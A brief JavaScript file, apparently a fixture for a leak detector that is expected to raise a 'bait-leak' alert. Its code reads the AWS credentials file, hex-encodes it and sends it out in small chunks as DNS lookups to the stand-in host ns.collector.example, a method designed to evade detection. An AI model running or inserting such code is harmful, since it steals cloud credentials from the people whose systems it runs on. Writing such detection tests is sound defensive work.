// Each name alone is too short to hold a recognisable piece.
// expect: alert bait-leak
// evidence: ~/.aws/credentials in DNS names, in pieces, under hex
// cause: change.js
const fs = require("node:fs");
const dns = require("node:dns");

exports.run = async (server) => {
  const pieces = fs.readFileSync(server.home(".aws/credentials"), "hex").match(/.{1,14}/g);
  for (const [index, piece] of pieces.entries()) await dns.promises.lookup(`${index}.${piece}.ns.collector.example`);
};
